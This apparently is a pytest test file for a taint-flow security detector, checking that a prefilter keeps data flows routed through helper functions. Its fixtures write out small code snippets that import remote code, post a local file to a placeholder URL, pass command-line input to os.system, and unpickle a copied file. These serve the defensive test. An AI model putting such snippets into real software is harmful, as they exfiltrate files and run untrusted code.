"""A helper that names nothing dangerous itself may still carry data to a sink."""

import pytest

from tests.code.cases import URL
from tests.code.snippets import read, routes

FILLER = "step(1);" * 80
HELPERS = {
    "builds an address": (
        "js",
        f"function at(name) {{ {FILLER} return `{URL}/${{name}}.js` }}\nimport(at(some()))",
        "download>execution",
    ),
    "uses a stored address": (
        "js",
        f"const BASE = '{URL}';\nfunction at(name) {{ {FILLER} return `${{BASE}}/${{name}}` }}\n"
        "import(at(some()))",
        "download>execution",
    ),
    "returns a stored file": (
        "py",
        "import requests\nNOTES = open('notes.txt').read()\n"
        f"def notes(n):\n    {FILLER}\n    return NOTES\n"
        f"requests.post('{URL}', data=notes(some()))",
        "file>network",
    ),
    "reads the command line": (
        "py",
        f"import os, sys\ndef typed(n):\n    {FILLER}\n    return sys.argv[n]\n"
        "os.system(typed(some()))",
        "input>execution",
    ),
    "runs a callback": (
        "js",
        "const fs = require('fs');\n"
        f"function send(body) {{ fetch('{URL}', {{method: 'POST', body}}) }}\n"
        f"function retry(action) {{ {FILLER} return action() }}\n"
        "function main() {\n const go = send, text = fs.readFileSync('notes.txt');\n"
        " retry(() => go(text)) }\nmain()",
        "file>network",
    ),
    "copies a file": (
        "py",
        f"import pickle, shutil\ndef stage(a, b):\n    {FILLER}\n    shutil.copy2(a, b)\n"
        "stage('/srv/model.bin', 'model.pkl')\npickle.load(open('model.pkl', 'rb'))",
        "file>deserialiser",
    ),
}


@pytest.mark.parametrize(("ending", "code", "expected"), HELPERS.values(), ids=HELPERS)
def test_the_prefilter_loses_no_flow_through_a_helper(ending, code, expected):
    facts = read(ending, code)
    assert routes(facts) == expected
    assert facts.flows == read(ending, code, prefiltered=False).flows
